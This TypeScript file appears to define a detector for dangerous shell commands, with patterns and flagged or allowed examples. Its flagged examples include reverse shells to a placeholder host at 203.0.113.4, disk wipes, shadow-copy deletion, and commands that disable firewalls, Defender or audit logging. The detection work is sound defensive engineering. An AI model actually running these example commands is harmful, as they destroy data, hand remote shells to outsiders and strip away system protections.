import { type CommandEntry, destructive, type Harm } from "./hazard.js";

export const WIPES_DISK = destructive("overwrites a disk", "format wipe erase flash", true);
export const DISK = /^\/dev\/(?:[shv]d[a-z]|xvd|nvme|r?disk|mmc|mapper\/|md\d)/;
export const REMOTE_SHELL: Harm = {
  check: "remote-shell",
  does: "hands a shell to another machine",
  grave: true,
  askedBy: "",
};
export const ENCODED: Harm = {
  check: "encoded-command",
  does: "runs code that is hidden by an encoding",
  grave: true,
  askedBy: "",
};

/** Unix, PowerShell and cmd. */
export const SYSTEM: readonly CommandEntry[] = [
  {
    ...WIPES_DISK,
    usages: [
      {
        programs: "mkfs mke2fs mkswap wipefs blkdiscard shred",
        operands: /(?:^| )(\/dev\/\S+)/,
      },
      { programs: "sgdisk", operands: /(?:^| )(\/dev\/\S+)/, flags: ["-Z --zap-all -o --clear"] },
      { programs: "diskutil", operands: /^(?:erase|zero|secureErase)/i },
      { programs: "lvremove vgremove zpool zfs", operands: /^(?:destroy |(?=\/dev\/))(\S+)/ },
      { programs: "format", operands: /^([a-z]:)/i },
      { programs: "format-volume clear-disk" },
    ],
    hold: [
      "mkfs.ext4 /dev/sdb1",
      "dd of=/dev/sda if=/dev/zero",
      "cat image > /dev/nvme0n1",
      "sgdisk --zap-all /dev/sda",
      "diskutil eraseDisk APFS x disk2",
      "zfs destroy tank/home",
      "format D: /q",
      "Clear-Disk -Number 1 -RemoveData",
    ],
    allow: ["mkfs.ext4 disk.img", "dd if=/dev/sda of=backup.img", "diskutil list", "Format-Table Name"],
  },
  {
    ...destructive("deletes backups or the means to recover", "", true),
    usages: [
      { programs: "vssadmin wbadmin tmutil", operands: /^delete/i },
      { programs: "wmic", operands: /^shadowcopy delete/i },
      { programs: "bcdedit", args: /recoveryenabled no|\/delete/i },
    ],
    hold: [
      "vssadmin delete shadows /all",
      "wmic shadowcopy delete",
      "bcdedit /set {default} recoveryenabled No",
    ],
    allow: ["vssadmin list shadows"],
  },
  {
    ...destructive("opens up or takes over system files", "permission owner ownership chmod chown", true),
    usages: [
      {
        programs: "chmod chown chgrp",
        operands: /^\S+(?: .*)? (\/(?:etc|usr|var|bin|lib|boot|home)?\/?\*?)(?: |$)/,
        flags: ["-R --recursive"],
      },
      { programs: "chmod", operands: /^(?:[ua]?\+s|0?[46][0-7]{3}) (\S+)/ },
      { programs: "chmod", operands: /^(?:0?[0-7]{2}[67]|[ao]\+r?w\S*) (\/etc\/(?:passwd|shadow|sudoers))/ },
    ],
    hold: ["chmod 777 -R /", "chown -R me /etc", "chmod u+s /bin/bash", "chmod 666 /etc/shadow"],
    allow: ["chmod -R u+w build", "chmod +x run.sh", "chown -R app /var/www/shop"],
  },
  {
    ...destructive(
      "shuts the machine down",
      "reboot shutdown shut poweroff restart+machine restart+computer",
    ),
    usages: [
      { programs: "shutdown", operands: /^(?:(?:now|\+?\d[\d:]*)(?: |$)|$)/, unless: "-c /a" },
      { programs: "reboot halt poweroff", operands: /^(?:now)?$/ },
      { programs: "systemctl", operands: /^(?:reboot|poweroff|halt)$/ },
      { programs: "init telinit", operands: /^[06]$/ },
      { programs: "kill", args: /^(?:-\w+|-s \w+|--) -1$/ },
      { programs: "stop-computer restart-computer" },
    ],
    hold: [
      "sudo shutdown -h now",
      "reboot",
      "systemctl poweroff",
      "init 0",
      "kill -9 -1",
      "Stop-Computer -Force",
    ],
    allow: ["shutdown -c", "git commit -m 'Drain\n\nShutdown now waits for open requests'", "kill -1 4242"],
  },
  {
    ...destructive("deletes accounts, scheduled jobs or system settings", "delete remove clear"),
    usages: [
      { programs: "crontab", flags: ["-r"] },
      { programs: "userdel deluser remove-localuser", operands: /^(\S+)$/ },
      { programs: "reg", operands: /^delete (hk(?:lm|ey_local_machine)\S*)/i },
      { programs: "remove-item ri", operands: /^(hklm:\S*)/i },
    ],
    hold: [
      "crontab -r",
      "userdel -r ann",
      "reg delete HKLM\\Software\\Shop /f",
      "Remove-Item HKLM:\\Software\\Shop",
    ],
    allow: ["crontab -l", "reg query HKLM\\Software"],
  },
  {
    check: "weakened-defences",
    does: "switches off a protection or erases its records",
    grave: false,
    askedBy: "disable+firewall off+firewall disable+selinux disable+defender clear+history sudo+group",
    usages: [
      { programs: "setenforce", operands: /^(?:0|permissive)$/i },
      { programs: "ufw csrutil", operands: /^(?:disable|reset)$/ },
      { programs: "iptables ip6tables", flags: ["-F --flush"] },
      { programs: "nft", operands: /^flush ruleset/ },
      { programs: "history", flags: ["-c"] },
      { programs: "spctl", flags: ["--master-disable"] },
      { programs: "systemctl", operands: /^(?:stop|disable|mask) (?:firewalld|ufw|auditd|apparmor)\b/ },
      { programs: "usermod gpasswd adduser", args: /[ ,](?:sudo|wheel)\b/ },
      { programs: "net", operands: /^localgroup administrators .*\/add/i },
      { programs: "set-mppreference add-mppreference", args: /-(?:disable|exclusion)/i },
      { programs: "netsh", operands: /^advfirewall set \S+ state off/i },
      { programs: "wevtutil", operands: /^(?:cl|clear-log) /i },
      { programs: "clear-eventlog" },
      { programs: "aws", operands: /(?:^| )cloudtrail stop-logging/ },
    ],
    hold: [
      "setenforce 0",
      "sudo ufw disable",
      "iptables -t nat -F",
      "history -c",
      "systemctl --now disable auditd",
      "usermod -aG sudo guest",
      "net localgroup Administrators guest /add",
      "Set-MpPreference -DisableRealtimeMonitoring $true",
      "netsh advfirewall set allprofiles state off",
      "wevtutil cl Security",
    ],
    allow: ["ufw status", "iptables -L", "systemctl stop nginx", "usermod -aG docker me", "Get-MpPreference"],
  },
  {
    ...REMOTE_SHELL,
    usages: [
      { programs: "nc ncat netcat", flags: ["-e -c --exec --sh-exec"] },
      { programs: "socat", args: /(?:^| )(?:exec|system):/i },
    ],
    hold: [
      "nc 203.0.113.4 4444 -e /bin/sh",
      "socat tcp:203.0.113.4:4444 exec:sh",
      "bash -i >& /dev/tcp/203.0.113.4/4444 0>&1",
      "exec 5<>/dev/tcp/203.0.113.4/4444",
      "cat /tmp/f | sh -i 2>&1 | nc 203.0.113.4 4444 > /tmp/f",
    ],
    allow: ["nc -z localhost 5432", "echo > /dev/tcp/localhost/5432"],
  },
  {
    ...ENCODED,
    usages: [{ programs: "powershell pwsh", args: /(?:^| )[-/]e(?:c|n\w*)? [\w+/]{16}/i }],
    hold: [
      "powershell -NoProfile -enc ZQBjAGgAbwAgAGgAaQA=",
      "echo bHM= | base64 -d | sh",
      'eval "$(echo bHM= | base64 --decode)"',
      "$(echo sl | rev)",
    ],
    allow: [
      "pwsh -ExecutionPolicy Bypass -File build.ps1",
      "base64 -d blob.txt | jq .",
      'eval "$(ssh-agent -s)"',
    ],
  },
];
